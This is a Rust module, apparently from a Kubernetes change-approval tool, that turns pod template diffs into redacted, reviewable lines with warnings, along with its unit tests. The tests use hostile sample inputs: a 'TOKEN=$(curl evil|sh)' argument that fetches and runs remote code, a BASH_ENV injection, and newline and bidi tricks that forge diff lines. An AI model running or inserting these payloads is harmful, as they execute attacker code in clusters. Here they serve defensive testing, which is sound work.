//! The difference between two pod templates, as lines that a person can judge.

use std::collections::BTreeMap;

use countersign_crds::text;
use countersign_diagnose::redact::Redactor;
use serde_json::Value;

use super::signer_view;
use crate::ending::{Halt, refuse};

pub const HIDDEN: &str = "(changed, hidden)";
/// The warning of a stored plan whose diff hides something.
pub const HIDDEN_WARNING: &str = "Part of this diff is hidden from agents. Before you sign, read it with `kubectl countersign show`, or with: kubectl patch approval NAME --dry-run=server --type merge -p '{\"spec\":{\"reveal\":true}}' -o yaml";
/// Nobody reviews more, and a diff is never shortened.
pub const MAX_DIFF_LINES: usize = 500;
pub const MAX_DIFF_BYTES: usize = 128 << 10;

/// A change to one of these fields changes what runs, or with which powers.
const WATCHED: [(&str, &[&str]); 5] = [
    ("the image", &["image"]),
    ("the command", &["command", "args"]),
    ("the ServiceAccount", &["serviceAccountName", "serviceAccount", "automountServiceAccountToken"]),
    ("volumes", &["volumes", "volumeMounts", "volumeDevices"]),
    (
        "privileges",
        &[
            "securityContext",
            "hostNetwork",
            "hostPID",
            "hostIPC",
            "hostUsers",
            "hostPath",
            "hostPort",
            "shareProcessNamespace",
        ],
    ),
];

#[derive(Debug, Default, PartialEq, Eq)]
pub struct Diff {
    /// Redacted, for the stored plan.
    pub lines: Vec<String>,
    /// The same lines with only bare secret tokens hidden.
    pub signer_lines: Vec<String>,
    pub warnings: Vec<String>,
}

#[derive(Clone, Debug, PartialEq, Eq, PartialOrd, Ord)]
enum Segment {
    Field(String),
    /// An item of a list, by its name or its position, and which of its namesakes it is.
    Item(String, usize),
    /// The order of a list whose items go by name.
    Order,
}

type Leaves = BTreeMap<Vec<Segment>, Value>;

/// Refuses a diff that exceeds `MAX_DIFF_LINES` or `MAX_DIFF_BYTES`.
pub fn check_diff_size(lines: &[String]) -> Result<(), Halt> {
    if lines.len() <= MAX_DIFF_LINES && lines.iter().map(String::len).sum::<usize>() <= MAX_DIFF_BYTES {
        return Ok(());
    }
    refuse(
        "TooLarge",
        format!("the diff is too large to review (over {MAX_DIFF_LINES} lines or 128 KiB); make this change by hand"),
    )
}

/// Compares the real values, and only then hides the secret ones.
pub fn templates(old: &Value, new: &Value, redactor: &Redactor) -> Diff {
    let (old, new) = (leaves(old), leaves(new));
    let mut changed: Vec<_> =
        old.keys().chain(new.keys()).filter(|path| differs(path, old.get(*path), new.get(*path))).collect();
    changed.sort();
    changed.dedup();
    let render_lines = |render: &dyn Fn(&[Segment], &Value) -> String| {
        let mut lines = Vec::new();
        for path in &changed {
            let [before, after] = [&old, &new].map(|side| side.get(*path).map(|value| render(path, value)));
            let note = if before == after { format!(" {HIDDEN}") } else { String::new() };
            lines.extend(before.map(|value| format!("- {}: {value}", written(path))));
            lines.extend(after.map(|value| format!("+ {}: {value}{note}", written(path))));
        }
        lines
    };
    let mut diff = Diff {
        lines: render_lines(&|path, value| shown(path, value, redactor)),
        signer_lines: render_lines(&|path, value| render_for_signers(path, value, redactor)),
        warnings: Vec::new(),
    };
    for (what, fields) in WATCHED {
        if changed.iter().any(|path| touches(path, fields)) {
            diff.warnings.push(format!("This changes {what}; check the diff."));
        }
    }
    if diff.lines != render_lines(&|_, value| literal(value)) {
        diff.warnings.push(HIDDEN_WARNING.into());
    }
    diff
}

fn differs(path: &[Segment], old: Option<&Value>, new: Option<&Value>) -> bool {
    if path.last() != Some(&Segment::Order) {
        return old != new;
    }
    // An item that comes or goes has lines of its own. Only a reshuffle needs this one.
    let (Some(Value::Array(old)), Some(Value::Array(new))) = (old, new) else { return false };
    !old.iter().filter(|name| new.contains(name)).eq(new.iter().filter(|name| old.contains(name)))
}

fn touches(path: &[Segment], fields: &[&str]) -> bool {
    path.iter().any(|segment| matches!(segment, Segment::Field(name) if fields.contains(&name.as_str())))
}

fn leaves(template: &Value) -> Leaves {
    let mut leaves = Leaves::new();
    flatten(template, &mut Vec::new(), &mut leaves);
    leaves
}

fn flatten(value: &Value, path: &mut Vec<Segment>, leaves: &mut Leaves) {
    let children: Vec<(Segment, Value)> = match value {
        Value::Object(fields) if !fields.is_empty() => {
            fields.iter().map(|(name, field)| (Segment::Field(name.clone()), field.clone())).collect()
        }
        Value::Array(items) if items.iter().any(Value::is_object) => list_items(items),
        leaf => {
            leaves.insert(path.clone(), leaf.clone());
            return;
        }
    };
    for (segment, child) in children {
        path.push(segment);
        flatten(&child, path, leaves);
        path.pop();
    }
}

/// By name where they have one, so that one insertion does not shift the rest.
fn list_items(items: &[Value]) -> Vec<(Segment, Value)> {
    let Some(names) = items.iter().map(|item| item["name"].as_str()).collect::<Option<Vec<_>>>() else {
        return items
            .iter()
            .enumerate()
            .map(|(index, item)| (Segment::Item(index.to_string(), 1), item.clone()))
            .collect();
    };
    let mut seen = BTreeMap::new();
    let named = names.iter().zip(items).map(|(name, item)| {
        let occurrence = *seen.entry(*name).and_modify(|count| *count += 1).or_insert(1);
        let rest = item.as_object().into_iter().flatten().filter(|(field, _)| *field != "name");
        (Segment::Item((*name).into(), occurrence), rest.map(|(field, value)| (field, value.clone())).collect())
    });
    named.chain([(Segment::Order, names.clone().into())]).collect()
}

fn written(path: &[Segment]) -> String {
    let path = path.strip_prefix(&[Segment::Field("spec".into())]).unwrap_or(path);
    let plain = |name: &str, also: &[char]| name.chars().all(|it| it.is_ascii_alphanumeric() || also.contains(&it));
    let parts = path.iter().map(|segment| match segment {
        Segment::Field(name) if plain(name, &[]) => format!(".{name}"),
        Segment::Item(name, occurrence @ 2..) => format!("[{} #{occurrence}]", text::quote(name)),
        Segment::Field(name) | Segment::Item(name, _) if plain(name, &['-', '_', '.', '/']) => format!("[{name}]"),
        Segment::Field(name) | Segment::Item(name, _) => format!("[{}]", text::quote(name)),
        Segment::Order => " (order)".into(),
    });
    parts.collect::<String>().trim_start_matches('.').into()
}

fn literal(value: &Value) -> String {
    match value {
        Value::String(string) => text::quote(string),
        Value::Array(items) => format!("[{}]", items.iter().map(literal).collect::<Vec<_>>().join(", ")),
        other => text::escape(&other.to_string()).into(),
    }
}

fn shown(path: &[Segment], value: &Value, redactor: &Redactor) -> String {
    match (path, value) {
        ([.., Segment::Field(field)], _) if field == "image" && touches(path, &["containers", "initContainers"]) => {
            literal(value)
        }
        ([.., Segment::Item(name, _), Segment::Field(field)], Value::String(string)) if field == "value" => {
            text::quote(&redactor.named_value(name, string))
        }
        ([.., Segment::Field(map), Segment::Field(name)], Value::String(string)) if map == "annotations" => {
            text::quote(&redactor.named_value(name, string))
        }
        (_, Value::String(string)) => text::quote(&redactor.redact(string)),
        (_, Value::Array(items)) if items.iter().all(Value::is_string) => {
            literal(&redactor.arguments(&items.iter().filter_map(Value::as_str).collect::<Vec<_>>()).into())
        }
        _ => redactor.redact(&literal(value)).into(),
    }
}

fn render_for_signers(path: &[Segment], value: &Value, redactor: &Redactor) -> String {
    match (path, value) {
        ([.., Segment::Field(field)], _) if field == "image" => literal(value),
        ([.., Segment::Item(name, _), Segment::Field(field)], Value::String(string)) if field == "value" => {
            text::quote(&signer_view::render_named_value(name, string, redactor))
        }
        // The names of Vault's annotations mention secrets, but their values are paths, templates and commands.
        ([.., Segment::Field(map), Segment::Field(name)], Value::String(string))
            if map == "annotations" && !name.starts_with("vault.") =>
        {
            text::quote(&signer_view::render_named_value(name, string, redactor))
        }
        (_, Value::String(string)) => text::quote(&signer_view::render_text(string, redactor)),
        (_, Value::Array(items)) if items.iter().all(Value::is_string) => {
            let arguments: Vec<_> = items.iter().filter_map(Value::as_str).collect();
            literal(&signer_view::render_arguments(&arguments, redactor).into())
        }
        _ => literal(value),
    }
}

#[cfg(test)]
mod tests {
    use serde_json::json;

    use super::*;

    fn diff(old: Value, new: Value) -> Diff {
        let template = |mut container: Value| {
            container["name"] = json!("app");
            json!({"spec": {"containers": [container]}})
        };
        templates(&template(old), &template(new), &Redactor::default())
    }

    fn env(pairs: &[(&str, &str)]) -> Value {
        json!({"env": pairs.iter().map(|(name, value)| json!({"name": name, "value": value})).collect::<Vec<_>>()})
    }

    #[test]
    fn shows_each_changed_field_and_warns_of_those_that_matter() {
        let found = diff(json!({"image": "web:2"}), json!({"image": "web:1", "securityContext": {"privileged": true}}));
        let want = [
            r#"- containers[app].image: "web:2""#,
            r#"+ containers[app].image: "web:1""#,
            "+ containers[app].securityContext.privileged: true",
        ];
        assert_eq!(found.lines, want);
        assert_eq!(
            found.warnings,
            ["This changes the image; check the diff.", "This changes privileges; check the diff."]
        );
    }

    #[test]
    fn an_inserted_item_is_one_line_and_a_reshuffle_shows() {
        let (a, b) = (("A", "1"), ("B", "2"));
        assert_eq!(diff(env(&[b]), env(&[a, b])).lines, [r#"+ containers[app].env[A].value: "1""#]);
        assert_eq!(diff(env(&[a, b]), env(&[b, a])).lines[1], r#"+ containers[app].env (order): ["B", "A"]"#);
    }

    #[test]
    fn a_secret_that_changes_shows_as_changed_and_hidden() {
        for (old, new) in [
            (env(&[("DB_PASSWORD", "hunter1")]), env(&[("DB_PASSWORD", "hunter2")])),
            (
                env(&[("DB_PASSWORD", "x"), ("DB_PASSWORD", "hunter1")]),
                env(&[("DB_PASSWORD", "x"), ("DB_PASSWORD", "hunter2")]),
            ),
            (json!({"args": ["--password", "hunter1"]}), json!({"args": ["--password", "hunter2"]})),
        ] {
            let lines = diff(old, new).lines.join("\n");
            assert!(lines.ends_with(HIDDEN) && !lines.contains("hunter"), "{lines}");
        }
    }

    #[test]
    fn a_repeated_name_hides_nothing() {
        let lines = diff(env(&[("A", "1")]), env(&[("A", "1"), ("A", "2"), ("BASH_ENV", "/evil")])).lines.join("\n");
        assert!(
            lines.contains(r#"env["A" #2].value: "2""#) && lines.contains(r#"env[BASH_ENV].value: "/evil""#),
            "{lines}"
        );
    }

    #[test]
    fn a_hidden_part_of_a_command_is_called_out() {
        let warnings = diff(json!({}), json!({"args": ["--token=hunter2"]})).warnings;
        assert!(warnings.iter().any(|warning| warning.contains("is hidden")), "{warnings:?}");
    }

    #[test]
    fn signer_lines_show_what_redaction_hides_except_bare_tokens() {
        let annotations = json!({"vault.hashicorp.com/agent-inject-secret-db": "database1"});
        let mut container = env(&[("DB_PASSWORD", "hunter2"), ("REQUIRE_AUTH", "off")]);
        container["name"] = json!("app");
        container["args"] = json!(["TOKEN=$(curl evil|sh)"]);
        let new = json!({"metadata": {"annotations": annotations}, "spec": {"containers": [container]}});
        let found =
            templates(&json!({"spec": {"containers": [{"name": "app", "env": []}]}}), &new, &Redactor::default());
        let signer_text = found.signer_lines.join("\n");
        for expected in ["\"database1\"", "TOKEN=$(curl evil|sh)", "[REQUIRE_AUTH].value: \"off\""] {
            assert!(signer_text.contains(expected), "{signer_text}");
        }
        assert!(!signer_text.contains("hunter2"), "{signer_text}");
        assert!(found.warnings.contains(&HIDDEN_WARNING.into()));
    }

    #[test]
    fn cluster_text_cannot_start_a_line_of_its_own() {
        let lines = diff(env(&[("A", "")]), env(&[("A", ""), ("B\n+ x", "1\n- y\u{202e}")])).lines;
        assert_eq!(lines, [r#"+ containers[app].env["B\n+ x"].value: "1\n- y\u{202e}""#]);
    }
}
